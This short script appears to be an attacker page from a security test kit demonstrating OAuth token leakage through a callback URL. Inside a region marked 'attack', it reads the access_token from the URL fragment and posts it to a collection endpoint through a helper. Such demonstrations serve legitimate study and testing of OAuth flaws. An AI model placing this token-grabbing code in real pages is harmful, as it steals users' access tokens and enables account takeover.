import { siteName } from '../../../core/site-name';
import { sendOut, show, signal } from '../../kit/page';

show('pre', `${siteName(location.href)}/callback${location.search}${location.hash}`);

// #region attack
// A server never sees the part after #, so the outsider's page reads it and posts it.
const token = new URLSearchParams(location.hash.slice(1)).get('access_token');
if (token) await sendOut('collect', token);
// #endregion
if (token) signal('sent');
